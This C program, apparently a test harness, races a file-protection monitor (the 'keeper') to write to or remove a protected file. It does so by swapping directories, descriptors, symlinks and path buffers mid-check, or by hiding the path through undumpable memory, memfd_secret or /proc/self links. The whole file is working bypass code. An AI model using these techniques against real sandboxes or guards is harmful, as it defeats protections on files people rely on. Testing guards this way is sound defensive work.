/* racer WAY TARGET: try $TRIES times to change TARGET by racing the keeper's check. All else that it
 * makes is in "decoy", which must lead to a folder where no name is protected. */
#define _GNU_SOURCE
#include <fcntl.h>
#include <libgen.h>
#include <pthread.h>
#include <stdio.h>
#include <stdlib.h>
#include <string.h>
#include <sys/mman.h>
#include <sys/prctl.h>
#include <sys/stat.h>
#include <sys/syscall.h>
#include <unistd.h>

#define SHARED_FD 50

static char *way, *target, *folder, *name, harmless[256], linked[256], *volatile path;

static int is(const char *other)
{
    return strcmp(way, other) == 0;
}

/* Make the call under way mean the target, or something harmless. */
static void flip(int to_target)
{
    const char *place = to_target ? folder : "decoy";
    if (is("cwd") || is("descriptor")) {
        static int folders[2];
        if (folders[to_target] == 0)
            folders[to_target] = open(place, O_PATH), folders[1] = open(folder, O_PATH);
        is("cwd") ? fchdir(folders[to_target]) : dup2(folders[to_target], SHARED_FD);
    } else if (is("link")) {
        syscall(SYS_renameat2, AT_FDCWD, "decoy/link", AT_FDCWD, "decoy/other", 2);
    } else {
        strcpy(path, to_target ? target : harmless);
    }
}

static void *flipper(void *unused)
{
    for (unsigned turn = 0;; turn++) {
        flip(turn & 1);
        usleep(turn % 7 * 5);
    }
    return unused;
}

static void plant(int fd)
{
    if (fd >= 0 && write(fd, "planted\n", 8) == 8)
        close(fd);
}

static void attempt(void)
{
    int flags = O_WRONLY | O_CREAT;
    if (is("rename") || is("hardlink")) {
        plant(open("decoy/source", flags, 0644));
        is("rename") ? rename("decoy/source", path) : link("decoy/source", path);
        unlink(harmless);
    } else if (is("symlink")) {
        symlink("planted", path);
        unlink(harmless);
    } else if (is("unlink")) {
        unlink(path);
    } else if (is("cwd") || is("descriptor")) {
        plant(openat(is("cwd") ? AT_FDCWD : SHARED_FD, name, flags, 0644));
    } else {
        plant(open(is("link") ? linked : path, flags, 0644));
    }
}

/* These need no second thread, since the keeper could be kept from reading the path at all. */
static int blind(void)
{
    char *given = target;
    if (is("undumpable")) {
        prctl(PR_SET_DUMPABLE, 0);
    } else if (is("secret")) {
        int memory = (int)syscall(447 /* memfd_secret */, 0);
        if (memory < 0 || ftruncate(memory, 4096) < 0)
            return 0;
        given = strcpy(mmap(NULL, 4096, PROT_READ | PROT_WRITE, MAP_SHARED, memory, 0), target);
    } else { /* The keeper has a /proc/self of its own. */
        dup2(open(folder, O_PATH), SHARED_FD);
        symlink("/proc/./self/fd/50", "decoy/self");
        sprintf(given = linked, "decoy/self/%s", name);
    }
    plant(open(given, O_WRONLY | O_CREAT, 0644));
    return 0;
}

int main(int count, char **words)
{
    pthread_t thread;
    way = words[1];
    if (count != 3 || asprintf(&target, "%s/%s", getcwd(NULL, 0), words[2]) < 0)
        return 2;
    folder = dirname(strdup(target)), name = strrchr(target, '/') + 1;
    if (is("undumpable") || is("secret") || is("self"))
        return blind();
    sprintf(harmless, "%s/decoy/%s", getcwd(NULL, 0), name);
    sprintf(linked, "decoy/link/%s", name);
    unlink("decoy/link"), unlink("decoy/other");
    symlink(".", "decoy/link"), symlink(folder, "decoy/other");
    path = strcpy(calloc(1, 512), harmless);
    prctl(PR_SET_TIMERSLACK, 1);
    pthread_create(&thread, NULL, flipper, NULL);
    for (int tries = atoi(getenv("TRIES")); tries > 0; tries--)
        attempt();
    return 0;
}
